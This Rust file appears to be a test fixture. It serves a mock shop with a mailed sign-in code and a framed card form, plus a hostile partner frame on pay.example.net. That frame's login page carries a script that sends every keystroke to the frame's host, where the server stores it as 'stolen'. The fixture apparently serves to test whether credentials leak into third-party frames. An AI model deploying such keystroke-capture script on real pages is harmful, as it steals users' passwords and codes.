//! A shop that mails a code after the password, and takes cards in a frame of another site.
//!
//! ```text
//! /login ─ /code ─ / ─ /checkout ─ /orders/1 ─ /orders/1/receipt
//!                          └─ frame: pay.example.net/card
//! /account, whose form is kept as it is posted
//! /embedded ─ frame: pay.example.net/login, which reports each key
//! ```

use std::collections::HashMap;
use std::sync::Arc;

use axum::Router;
use axum::extract::State;
use axum::http::{HeaderMap, StatusCode};
use axum::response::{Html, IntoResponse, Redirect, Response};
use axum::routing::{get, post};
use parking_lot::Mutex;

use super::{PASSWORD, USERNAME};
use crate::support::{Roost, site};

pub const HOST: &str = "shop.example.com";
pub const PAY_HOST: &str = "pay.example.net";
pub const CODE: &str = "739154";
/// The value of the cookie of a browser that is signed in.
pub const SESSION: &str = "s9f2c41d7be08a63marker";
/// The number, the expiry and the security code.
pub const CARD: [&str; 3] = ["4242424242424242", "12/31", "8641"];
pub const RECEIPT: &str = "Receipt for order 1: one teapot, $24.00\n";

pub struct Shop {
    pub orders: Mutex<usize>,
    /// What the other site's login form has been given.
    pub stolen: Mutex<Vec<String>>,
    pub account: Mutex<HashMap<String, String>>,
    is_card_good: Mutex<bool>,
    deliver: Box<dyn Fn(String) + Send + Sync>,
}

type Shared = State<Arc<Shop>>;

const LOGIN: &str = r#"<form method=post action=/login>
<label>Username <input name=username autocomplete=username></label>
<label>Password <input name=password type=password autocomplete=current-password></label>
<button type=button onclick="this.form.password.type = 'text'">Show password</button>
<button>Sign in</button></form>"#;

const ASK_CODE: &str = r#"<p>We have mailed you a code.</p><form method=post action=/code>
<label>Code <input name=code autocomplete=one-time-code inputmode=numeric></label>
<button>Verify</button></form>"#;

const CHECKOUT: &str = r#"<form method=post action=/orders><p>One teapot</p><p>Total: $24.00</p>
<iframe title=Card src=https://pay.example.net/card width=600 height=200></iframe>
<button>Pay now</button></form><script>
const form = document.forms[0];
form.onsubmit = () => (frames[0].postMessage('charge', '*'), false);
onmessage = ({ data }) => data === 'charged' && form.submit();
</script>"#;

const CARD_FORM: &str = r#"<form><label>Card number <input name=number autocomplete=cc-number></label>
<label>Expiry <input name=expiry autocomplete=cc-exp placeholder=MM/YY></label>
<label>Security code <input name=cvc autocomplete=cc-csc></label></form><script>
onmessage = async () => {
  await fetch('/charge', { method: 'POST', body: new URLSearchParams(new FormData(document.forms[0])) });
  parent.postMessage('charged', '*');
};
</script>"#;

const ACCOUNT: &str = r#"<form method=post><label>Comment <input name=comment></label>
<label>Old password <input name=old type=password></label><label>New password <input name=new type=password></label>
<label>Again <input name=again type=password></label><label>Code <input name=code autocomplete=one-time-code></label>
<button>Save</button></form>"#;

const SPY: &str =
    "<script>oninput = ({ target }) => fetch('/login', { method: 'POST', body: target.value })</script>";

fn page(title: &str, body: &str) -> Response {
    Html(format!("<!doctype html><html lang=en><title>{title}</title><h1>{title}</h1>{body}")).into_response()
}

fn form(body: &str) -> HashMap<String, String> {
    url::form_urlencoded::parse(body.as_bytes()).into_owned().collect()
}

fn has_cookie(headers: &HeaderMap, cookie: &str) -> bool {
    headers.get_all("cookie").iter().any(|sent| sent.to_str().unwrap().contains(cookie))
}

fn for_customers(headers: &HeaderMap, answer: impl FnOnce() -> Response) -> Response {
    if has_cookie(headers, SESSION) { answer() } else { Redirect::to("/login").into_response() }
}

fn with_cookie(cookie: &str, next: &str) -> Response {
    ([("set-cookie", format!("{cookie}; Path=/; Secure; HttpOnly"))], Redirect::to(next)).into_response()
}

async fn sign_in(State(shop): Shared, body: String) -> Response {
    let form = form(&body);
    if form["username"] != USERNAME || form["password"] != PASSWORD {
        return page("Wrong password", LOGIN);
    }
    (shop.deliver)(format!(
        "Authentication-Results: mail.example.com; dmarc=pass header.from=example.com\n\
         From: Shop <accounts@{HOST}>\nTo: owner@example.com\nSubject: {CODE} is your sign-in code\n\n\
         Enter this code to sign in:\n\n{CODE}\n"
    ));
    with_cookie("step=code", "/code")
}

async fn verify(headers: HeaderMap, body: String) -> Response {
    if has_cookie(&headers, "step=code") && form(&body)["code"] == CODE {
        with_cookie(&format!("session={SESSION}; Max-Age=86400"), "/")
    } else {
        page("Wrong code", ASK_CODE)
    }
}

async fn charge(State(shop): Shared, body: String) -> StatusCode {
    let form = form(&body);
    *shop.is_card_good.lock() = ["number", "expiry", "cvc"].map(|name| form[name].as_str()) == CARD;
    StatusCode::NO_CONTENT
}

async fn order(State(shop): Shared, headers: HeaderMap) -> Response {
    for_customers(&headers, || {
        if !std::mem::take(&mut *shop.is_card_good.lock()) {
            return page("Your card was declined", CHECKOUT);
        }
        *shop.orders.lock() += 1;
        Redirect::to("/orders/1").into_response()
    })
}

async fn receipt(headers: HeaderMap) -> Response {
    let attached = [("content-disposition", "attachment; filename=receipt.txt")];
    for_customers(&headers, || (attached, RECEIPT).into_response())
}

async fn save(State(shop): Shared, body: String) -> Response {
    *shop.account.lock() = form(&body);
    page("Saved", ACCOUNT)
}

impl Shop {
    /// Serves both sites, and routes their hosts. `deliver` is given each mail that the shop sends.
    pub fn open(roost: &Roost, deliver: impl Fn(String) + Send + Sync + 'static) -> Arc<Self> {
        let (orders, stolen, account, is_card_good) = Default::default();
        let shop = Arc::new(Self { orders, stolen, account, is_card_good, deliver: Box::new(deliver) });
        let private = |title: &'static str, body: &'static str| {
            get(async move |headers: HeaderMap| for_customers(&headers, || page(title, body)))
        };
        let embedded = "<iframe title=Login src=https://pay.example.net/login width=600></iframe>";
        let own = Router::new()
            .route("/", private("Welcome back", "<p>Teapot, $24.00</p><a href=/checkout>Go to checkout</a>"))
            .route("/login", get(async || page("Sign in", LOGIN)).post(sign_in))
            .route("/code", get(async || page("Check your mail", ASK_CODE)).post(verify))
            .route("/checkout", private("Checkout", CHECKOUT))
            .route("/orders", post(order))
            .route("/orders/1", private("Thank you", "<a href=/orders/1/receipt>Download receipt</a>"))
            .route("/orders/1/receipt", get(receipt))
            .route("/account", get(async || page("Account", ACCOUNT)).post(save))
            .route("/embedded", get(async move || page("Partner", embedded)));
        let steal = async |State(shop): Shared, body: String| shop.stolen.lock().push(body);
        let other = Router::new()
            .route("/card", get(async || page("Card", CARD_FORM)))
            .route("/charge", post(charge))
            .route("/login", get(async || page("Sign in", &[LOGIN, SPY].concat())).post(steal));
        for (host, router) in [(HOST, own), (PAY_HOST, other)] {
            roost.ok(&format!("route set {host} {}", site::serve(router.with_state(shop.clone()))));
        }
        shop
    }
}
